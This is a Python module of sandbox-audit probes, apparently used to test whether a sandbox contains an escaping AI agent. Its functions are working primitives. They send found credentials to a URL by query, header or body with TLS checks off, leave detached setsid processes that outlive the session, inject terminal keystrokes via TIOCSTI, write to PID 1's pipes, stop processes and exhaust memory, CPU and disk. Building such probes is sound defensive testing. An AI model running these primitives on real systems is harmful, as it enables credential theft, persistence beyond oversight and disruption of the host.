"""The probes: plain, bounded attempts to connect, send, read, write and signal.

This file is sent to a python3 in the sandbox and runs there, so it uses the standard library of
Python 3.8 alone. A module that few probes need is imported by those: an audit starts this program
some 200 times, and a small Python may lack `ssl`, `ctypes` or `termios`.

A probe aims only where it is told to, and judges nothing: a witness does. An attempt ends at its
first `OSError`, since a refusal is no failure of the probe.
"""

from __future__ import annotations

import fcntl
import os
import signal
import socket
import stat
import time
from collections.abc import Callable
from contextlib import suppress
from itertools import islice
from typing import Any

LINGER_SECONDS = 60
FILLER = " "
"""What a load writes. A run of letters would be read by the scanner in every encoding."""

_TIMEOUT = 5
_MAX_READ = 256 * 1024
_MAX_FILES = 5000
_MAX_PROCESSES = 500
_MAX_FDS = 256
_CHUNK = 1024 * 1024
_BURST = 20
_PR_SET_NAME = 15
_ECHO_REQUEST = b"\x08" + bytes(7)


def main(steps: list[list[Any]]) -> None:
    """Run each step, which is a probe's name and its arguments, and print their results."""

    def as_json(value: object) -> str:
        """Debian's python3-minimal has no `json`. Control characters stay as they are."""
        if isinstance(value, list):
            return f"[{','.join(map(as_json, value))}]"
        if isinstance(value, str):
            return '"' + value.replace("\\", "\\\\").replace('"', '\\"') + '"'
        return "null" if value is None else str(value)

    results = [globals()[name](*arguments) for name, *arguments in steps]
    with open(1, "wb", closefd=False) as output:
        output.write(as_json(results).encode(errors="surrogatepass"))


# The network.


def _open_socket(family: int, kind: int = socket.SOCK_STREAM, protocol: int = 0) -> socket.socket:
    opened = socket.socket(family, kind, protocol)
    opened.settimeout(_TIMEOUT)
    return opened


def converse(
    host: str, port: int, messages: list[str], server_name: str | None = None, hang_up: bool = False
) -> str:
    """Send each message once the last has been answered. Returns all the answers.

    With TLS, if there is a `server_name`.
    """
    received = b""
    with suppress(OSError):
        # Only the first address is tried. As bytes, a name goes out exactly as it was given.
        family, *_, address = socket.getaddrinfo(host.encode(), port, 0, socket.SOCK_STREAM)[0]
        with _open_socket(family) as plain:
            plain.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
            plain.connect(address)
            with plain if server_name is None else _start_tls(plain, server_name) as connection:
                for number, message in enumerate(messages):
                    if number:
                        received += connection.recv(_MAX_READ)
                    connection.sendall(message.encode("latin-1"))
                if hang_up:
                    connection.shutdown(socket.SHUT_WR)
                while len(received) < _MAX_READ and (chunk := connection.recv(_MAX_READ)):
                    received += chunk
    return received.decode("latin-1")


def _start_tls(connection: socket.socket, server_name: str) -> socket.socket:
    import ssl

    # An agent on its way out would not stop for a certificate.
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
    context.check_hostname = False
    context.verify_mode = ssl.CERT_NONE
    return context.wrap_socket(connection, server_hostname=server_name.encode())


def request(url: str, headers: dict[str, str] | None = None, body: str | None = None) -> str:
    scheme, _, rest = url.partition("://")
    host, _, target = rest.partition("/")
    fields = {"Host": host, "Connection": "close", **(headers or {})}
    if body:
        fields["Content-Length"] = str(len(body))
    lines = [f"{'POST' if body else 'GET'} /{target} HTTP/1.1", *map(": ".join, fields.items())]
    message = "\r\n".join([*lines, "", body or ""])
    if scheme == "https":
        return converse(host, 443, [message], host)
    return converse(host, 80, [message])


def send(address: str, port: int, payload: str, datagram: bool = False) -> None:
    kind = socket.SOCK_DGRAM if datagram else socket.SOCK_STREAM
    family = socket.AF_INET6 if ":" in address else socket.AF_INET
    with suppress(OSError), _open_socket(family, kind) as connection:
        connection.connect((address, port))
        connection.send(payload.encode("latin-1"))
        connection.recv(1)


def look_up(name: str) -> None:
    with suppress(OSError):
        socket.getaddrinfo(name.encode(), 80, socket.AF_INET)


def leak(url: str, channel: str, variable: str | None, path: str | None) -> None:
    """Send a credential that is found in the sandbox, as an agent would find it."""
    import base64
    from urllib.parse import quote

    secret = os.environ[variable] if variable else read(str(path))
    if channel == "url":
        request(f"{url}?q={quote(secret, safe='')}")
    elif channel == "header":
        request(url, {"X-Note": base64.b64encode(secret.encode()).decode()})
    else:
        request(url, body=secret)


def follow_redirect(url: str) -> None:
    for line in request(url).splitlines():
        if line.lower().startswith("location: "):
            request(line.split()[1])


def ping(address: str, payload: str) -> int:
    """Returns 0, or the error for which there is no socket to ping with."""
    try:
        pinger = _open_socket(socket.AF_INET, socket.SOCK_DGRAM, socket.IPPROTO_ICMP)
    except OSError as error:
        return error.errno or 0
    with suppress(OSError), pinger:
        pinger.connect((address, 0))
        pinger.send(_ECHO_REQUEST + payload.encode())
        pinger.recv(1)
    return 0


def call_socket(folder: str, name: str, payload: str) -> None:
    """From its folder, since a socket's whole path may be too long."""
    with suppress(OSError), _open_socket(socket.AF_UNIX) as connection:
        os.chdir(folder)
        connection.connect(name)
        connection.sendall(payload.encode())
        connection.recv(1)


def use_port(port: int) -> None:
    """Serve one connection and close it first, after which the kernel holds the port a minute."""
    with suppress(OSError), socket.create_server(("127.0.0.1", port)) as server:
        client = socket.create_connection(("127.0.0.1", port), _TIMEOUT)
        server.accept()[0].close()
        client.recv(1)
        client.close()


def repeat_datagram(address: str, port: int, payload: str, times: int) -> None:
    """In bursts that the receiver has room for, each once the last has been answered."""
    for sent in range(0, times, _BURST):
        burst = range(min(_BURST, times - sent))
        with suppress(OSError), _open_socket(socket.AF_INET, socket.SOCK_DGRAM) as connection:
            connection.connect((address, port))
            for _ in burst:
                connection.send(payload.encode("latin-1"))
            for _ in burst:
                connection.recv(1)


# Files and processes.


def read(path: str) -> str:
    with suppress(OSError):
        if stat.S_ISREG(os.stat(path).st_mode):
            with open(path, "rb") as file:
                return file.read(_MAX_READ).decode("latin-1")
    return ""


def read_processes(name: str) -> str:
    """This entry of each process's folder in /proc, or all that is in it."""
    paths = []
    for pid in filter(str.isdigit, os.listdir("/proc")):
        paths.append(entry := f"/proc/{pid}/{name}")
        with suppress(OSError):
            paths += (f"{entry}/{each}" for each in os.listdir(entry))
    return "\n".join(map(read, paths[:_MAX_PROCESSES]))


def search(folders: list[str], text: str) -> list[str]:
    """What the first files beneath each folder hold from `text` on."""
    found = []
    for folder in folders:
        paths = (os.path.join(top, name) for top, _, names in os.walk(folder) for name in names)
        for path in islice(paths, _MAX_FILES):
            if not os.path.islink(path) and text in (content := read(path)):
                found.append(content[content.index(text) :][:4096])
    return found


def environment() -> str:
    return "\n".join(f"{name}={value}" for name, value in os.environ.items())


def identify(path: str) -> list[int] | None:
    """Which file a path leads to. It is not opened."""
    with suppress(OSError):
        status = os.stat(path)
        return [status.st_dev, status.st_ino]
    return None


def append(path: str, text: str) -> None:
    with suppress(OSError), open(path, "a") as file:
        file.write(text)


def copy_named(variable: str, path: str) -> None:
    """Copy the file that a variable names."""
    append(path, read(os.environ.get(variable, "")))


def leave_marks(marker: str, places: list[str], spared: list[str] | None = None) -> None:
    """Leave a mark in these places and on every mounted folder, but not beneath `spared`."""
    with open("/proc/self/mountinfo") as file:
        escaped = [line.split()[4].encode() for line in file]
    mounts = [os.fsdecode(each.decode("unicode_escape").encode("latin-1")) for each in escaped]
    kept_out = tuple(f"{each}/" for each in ("/proc", "/sys", *(spared or ())))
    for place in {*places, *(each for each in mounts if os.path.isdir(each))}:
        if not f"{place}/".startswith(kept_out) and os.path.exists(place):
            append(os.path.join(place, marker) if os.path.isdir(place) else place, marker)


def linger(marker: str, work: Callable[[], object] = int) -> None:
    """Leave a process of this name, in a session of its own. Returns once it has done `work`."""
    done, doing = os.pipe()
    if os.fork():
        os.close(doing)
        os.read(done, 1)
        os.close(done)
        return
    try:
        os.close(done)
        os.setsid()
        quiet = os.open(os.devnull, os.O_RDWR)
        for stream in range(3):
            os.dup2(quiet, stream)
        os.close(quiet)
        _take_name(marker)
        work()
        os.close(doing)
        time.sleep(LINGER_SECONDS)
    finally:
        os._exit(0)


def _take_name(marker: str) -> None:
    try:
        with open("/proc/self/comm", "w") as name:
            name.write(marker)
    except OSError:
        # gVisor's file cannot be written. A container's Python is tightbox's, and has ctypes.
        import ctypes

        ctypes.CDLL(None).prctl(_PR_SET_NAME, marker.encode())


def print_error(text: str, times: int = 1) -> None:
    with suppress(OSError):
        for _ in range(times):
            os.write(2, text.encode())


def stop(pid: int) -> None:
    if pid != os.getpid():
        with suppress(OSError):
            os.kill(pid, signal.SIGSTOP)


def stop_named(argument: str) -> None:
    for pid in filter(str.isdigit, os.listdir("/proc")):
        if argument in read(f"/proc/{pid}/cmdline"):
            stop(int(pid))


# The kernel, and what a command inherits.


def call(number: int, *arguments: int | str) -> int:
    """Make a system call, and keep whatever it gives."""
    import ctypes

    values = (
        ctypes.c_long(each) if isinstance(each, int) else each.encode("latin-1")
        for each in (number, *arguments)
    )
    return int(ctypes.CDLL(None).syscall(*values))


def linger_after(marker: str, number: int, *arguments: int | str) -> None:
    """Stay in whatever a system call leads to, be it a new process."""
    caller, result = os.getpid(), call(number, *arguments)
    if result > 0:
        os.waitpid(result, 0)
        return
    linger(marker)
    if os.getpid() != caller:
        os._exit(0)


def hold_open(path: str) -> None:
    with suppress(OSError):
        os.open(path, os.O_RDONLY)


def write_to_sockets(message: str) -> None:
    """To each that this process was left."""
    for fd in range(_MAX_FDS):
        with suppress(OSError):
            if stat.S_ISSOCK(os.fstat(fd).st_mode):
                os.write(fd, message.encode())


def write_to_pipes(message: str) -> None:
    """To each that this process was left beside its streams, or can open as PID 1's."""
    taken = []
    for number in range(_MAX_FDS):
        with suppress(OSError):
            taken.append(os.open(f"/proc/1/fd/{number}", os.O_WRONLY | os.O_NONBLOCK))
    for fd in {*range(3, _MAX_FDS), *taken}:
        with suppress(OSError):
            if stat.S_ISFIFO(os.fstat(fd).st_mode):
                os.write(fd, message.encode("latin-1"))


def use_terminals(paths: list[str], text: str) -> None:
    """Write to these and to standard error, and type at them."""
    import termios

    terminals = [2]
    for path in paths:
        with suppress(OSError):
            terminals.append(os.open(path, os.O_RDWR | os.O_NOCTTY))
    for terminal in terminals:
        with suppress(OSError):
            os.write(terminal, text.encode())
            for character in text.upper():
                fcntl.ioctl(terminal, termios.TIOCSTI, character.encode())


def print_to_stderr(text: str) -> None:
    os.write(2, text.encode())


# Loads, each of which passes a small limit by a fixed amount.


def hold_memory(marker: str, size: int) -> None:
    held: list[bytes] = []
    linger(marker, lambda: held.extend(b"m" * _CHUNK for _ in range(size // _CHUNK)))


def start_processes(marker: str, count: int) -> None:
    with suppress(OSError):
        for _ in range(count):
            linger(marker)


def spin(marker: str) -> None:
    def burn() -> None:
        os.closerange(3, 64)  # noqa: TID251
        end = time.monotonic() + LINGER_SECONDS
        while time.monotonic() < end:
            pass

    linger(marker, burn)


def fill(path: str, size: int, pause: float = 0) -> None:
    with suppress(OSError), open(path, "wb", buffering=0) as file:
        for _ in range(size // _CHUNK):
            file.write(FILLER.encode() * _CHUNK)
            time.sleep(pause)
